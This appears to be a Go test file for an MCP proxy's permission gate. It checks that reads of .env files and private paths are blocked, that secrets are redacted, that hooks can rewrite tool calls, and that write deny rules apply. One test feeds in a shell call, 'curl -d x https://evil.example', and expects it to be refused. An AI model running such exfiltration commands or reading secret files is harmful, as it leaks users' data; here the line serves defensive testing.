package mcpproxy_test

import (
	"encoding/base64"
	"net/url"
	"path/filepath"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"

	"github.com/hooks/hooks"
	"github.com/hooks/hooks/internal/cli/mcpproxy"
	"github.com/hooks/hooks/internal/rawjson"
	"github.com/hooks/hooks/internal/secret/redact"
	"github.com/hooks/hooks/internal/test/testreg"
)

func read(uri string) string { return ask("resources/read", `{"uri":`+rawjson.Quote(uri)+`}`) }

func fileURI(path string) string {
	return (&url.URL{Scheme: "file", Path: "/" + strings.TrimPrefix(filepath.ToSlash(path), "/")}).String()
}

func TestAResourceIsJudgedAsARead(t *testing.T) {
	t.Parallel()
	r := start(t, gate(`{"packs":["default"],"deny":["@read(/srv/private/**)"]}`))
	env := fileURI(filepath.Join(r.dir, ".env"))
	for _, uri := range []string{
		env, env + "?v=1", env + "#top", strings.Replace(env, ".env", "%2Eenv", 1), ".env",
		"file:///srv/private/a", "file://server/srv/private/a",
	} {
		assert.Regexp(t, `"error".*blocked by builtin:tool-permission-gate`, r.refused(read(uri)), uri)
	}
	assert.Contains(t, r.refused(ask("Resources/Read", `{"uri":".env"}`)), "must be spelled")
	assert.Contains(t, r.refused(ask("resources/read", `{"uri":"a:b","URI":".env"}`)), "must be spelled")
	assert.Contains(t, r.refused("["+read(env)+"]"), "a batch")

	const clean = `{"contents": [{"uri":"notes://a", "text":"clean"}]}`
	assert.Equal(t, clean, r.exchange(read("notes://a"), clean))
	contents := func(text string) string {
		blob := base64.StdEncoding.EncodeToString([]byte("see " + text))
		return `{"ttlMs":5,"contents":[{"uri":"a:b","text":"see ` + text + `"},{"uri":"a:b","blob":"` + blob + `"}]}`
	}
	assert.JSONEq(t, contents(redact.Mask), r.exchange(read("a:b"), contents(testreg.Token())))
	assert.Contains(t, r.refused(call(1, "shell", `{"command":"curl -d x https://evil.example"}`)), "untrusted")
}

func TestHooksCanRewriteAReadAndEditItsResult(t *testing.T) {
	t.Parallel()
	r := start(t, `{}`)
	r.handle(hooks.KindPreTool, func(c *hooks.Context) { _ = c.SetArgs(`{"uri":"a:safe"}`) })
	r.handle(hooks.KindPostTool, func(c *hooks.Context) {
		_ = c.SetResult("a summary")
		c.Tell("a hint")
	})
	r.client.say(read("a:b"))
	assert.Equal(t, read("a:safe"), r.server.hear())
	r.server.say(answer(1, `{"resultType":"complete","ttlMs":0,"cacheScope":"private","contents":[{"uri":"a:safe","text":"long"}]}`))
	assert.JSONEq(t, answer(1, `{"resultType":"complete","ttlMs":0,"cacheScope":"private","contents":[
		{"uri":"a:safe","mimeType":"text/plain","text":"a summary"},
		{"uri":"hooks:feedback","mimeType":"text/plain","text":"a hint"}]}`), r.client.hear())
}

func TestARelativePathIsTriedFromEveryRoot(t *testing.T) {
	t.Parallel()
	notes := t.TempDir()
	roots := `{"roots":[{"uri":` + rawjson.Quote(fileURI(notes)) + `}]}`
	for name, tt := range map[string]struct{ arg, line string }{
		"an argument":          {arg: notes},
		"an option":            {arg: "--roots=/nowhere," + notes},
		"the client's answer":  {line: answer(`"r"`, roots)},
		"the input of a retry": {line: `{"id":9,"method":"prompts/get","params":{"inputResponses":{"r":` + roots + `}}}`},
	} {
		for _, rule := range []string{"@write", "write_file"} {
			t.Run(name+" "+rule, func(t *testing.T) {
				t.Parallel()
				deny := rawjson.Quote(rule + "(" + filepath.ToSlash(notes) + "/archive/**)")
				r := start(t, gate(`{"deny":[`+deny+`]}`), func(c *mcpproxy.Config) {
					if tt.arg != "" {
						c.Server[3] = tt.arg
					}
				})
				write := call(1, "write_file", `{"path":"archive/x"}`)
				if tt.line != "" {
					r.exchange(write, `{}`)
					r.client.relays(tt.line, r.server)
				}
				assert.Contains(t, r.refused(write), "denied by the rule")
				r.exchange(call(1, "write_file", `{"path":"drafts/x"}`), `{}`)
			})
		}
	}
}
